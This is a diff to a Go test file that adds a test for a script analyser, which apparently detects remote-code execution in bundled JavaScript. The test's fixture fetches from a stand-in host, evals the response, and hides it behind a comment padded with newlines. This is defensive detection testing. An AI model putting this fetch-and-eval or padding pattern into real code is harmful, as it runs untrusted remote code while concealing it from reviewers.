@@ -65,3 +65,14 @@ func FuzzRead(f *testing.F) {
 		}
 	})
 }
+
+func TestTheModulesOfABundleShareNoNames(t *testing.T) {
+	for between, want := range map[string]bool{"": true, "}),\n2: ((module, exports) => {\n": false} {
+		code := "/*" + strings.Repeat("\n", bundleBytes) + "*/\nvar all = ({\n1: ((module) => {\nconst a = fetch('https://a.test');\n" +
+			between + "eval(a);\n})});"
+		steps := Read(sdk.Script{Language: "javascript"}, code).Steps
+		if got := slices.ContainsFunc(steps, func(step sdk.Step) bool { return step.Runs != nil }); got != want {
+			t.Errorf("%q: got %+v", between, steps)
+		}
+	}
+}
